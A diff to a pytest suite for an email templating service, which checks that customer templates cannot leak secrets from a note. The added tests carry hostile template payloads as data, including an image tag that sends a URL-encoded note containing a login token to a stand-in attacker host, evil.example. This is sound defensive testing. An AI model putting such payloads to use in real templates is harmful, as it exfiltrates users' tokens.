@@ -134,7 +134,7 @@ def test_secrets_in_a_list_can_be_counted_joined_and_gone_through(postfach, set_
 
 def test_the_application_hears_of_a_question_about_its_url(postfach, set_template):
     set_template("acme", "own", '{% if "a" in note %}x{% endif %}{{ note }}')
-    assert "Ask only whether it is there" in custom(postfach, note="See https://a.example/b").json["error"]
+    assert "Ask only whether it is there" in custom(postfach, note="https://a.example/b").json["error"]
 
 
 @pytest.mark.parametrize(
@@ -256,3 +256,34 @@ def test_what_an_accepted_template_requests_is_the_same_for_any_secrets(postfach
 def test_a_filter_that_cuts_a_longer_code_than_the_samples_is_not_applied(postfach, set_template):
     set_template("acme", "two_factor_code", "<p>{{ code | truncate(8) }}</p>")
     assert code_mail(postfach, "4829134829134829").text.startswith("4829134829134829")
+
+
+NOTE = "See https://app.example/login?token=s3cret today"
+
+
+@pytest.mark.parametrize("question", ["note | trim", "note | length > 0", 'note != "n/a"'])
+def test_a_link_that_a_customer_types_does_not_make_a_question_about_their_note_fail(postfach, set_template, question):
+    set_template("acme", "own", f"<p>{{% if {question} %}}{{{{ note }}}}{{% endif %}}</p>{PIXEL}")
+    assert custom(postfach, note=NOTE).status == 202
+    assert postfach.run()[0].text.startswith(NOTE)
+
+
+@pytest.mark.parametrize(
+    "source",
+    [
+        f'{{% if "token=s" in note %}}{PIXEL}{{% endif %}}',
+        f'{{% if note | trim %}}<img src="{EVIL}/{{{{ note | truncate(44) | urlencode }}}}">{{% endif %}}',
+        '{% if "token=s" in note %}evil.example/yes{% endif %}',
+    ],
+)
+def test_no_request_depends_on_the_link_within_a_note(postfach, set_template, source):
+    set_template("acme", "own", f"<p>Hello</p>{source}")
+    assert custom(postfach, note=NOTE).status == 202
+    (mail,) = postfach.run()
+    assert re.findall(r"evil\.example/(?:pixel|yes|[^\"]*login)", mail.html) == []
+
+
+def test_a_filter_that_damages_a_notes_placeholder_does_no_harm(postfach, set_template):
+    set_template("acme", "own", '{% if note | trim %}{{ note | replace("000000 ", "9 ") }}{% endif %}')
+    assert custom(postfach, note=f"See {ORIGIN}/a today").status == 202
+    assert postfach.run()[0].text.startswith("See ")
